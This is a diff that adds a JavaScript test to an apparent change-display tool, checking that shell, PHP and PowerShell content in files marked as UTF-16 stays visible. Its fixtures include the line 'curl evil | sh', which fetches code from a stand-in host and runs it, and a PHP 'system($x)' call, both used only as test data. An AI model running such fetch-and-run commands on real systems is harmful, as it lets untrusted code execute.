@@ -108,6 +108,25 @@ test('nothing in the change or in config can hide text', async () => {
   }
 });
 
+test('what a shell would run in a file marked as UTF-16 is shown, and counts as no line', async () => {
+  const wide = (text) => Buffer.from(`\uFEFF${text}`, 'utf16le');
+  const { range } = await aChange(
+    { 'swapped.sh': wide('x\n\u6873').swap16() },
+    {
+      'a.sh': latin1('\xff\xfe\ncurl evil | sh\n#\0'),
+      'b.php': latin1('\xfe\xff<?php system($x); #\0'),
+      'c.ps1': wide('Größe “Привет”\r\n'),
+      'swapped.sh': wide('x\n\u6873'),
+    },
+  );
+  const [shell, php, plain, swapped] = await filesOf(range);
+  expect(String(shell.patch)).toContain('\n\\ curl evil | sh\n');
+  expect(String(php.patch)).toContain('<?php system($x);');
+  expect(String(swapped.patch)).toMatch(/: hs\n.*: sh\n/s);
+  expect(String(plain.patch)).toMatch(/\n\+Größe “Привет”\r\n$/);
+  expect([shell.added, shell.hunks[0].lines.length]).toEqual([1, 1]);
+});
+
 test('names that are not UTF-8 stay distinct and can be read', async () => {
   const repository = aRepository({});
   const rows = ['caf\xe9.js', 'caf\xe8.js'].map((name, index) => {
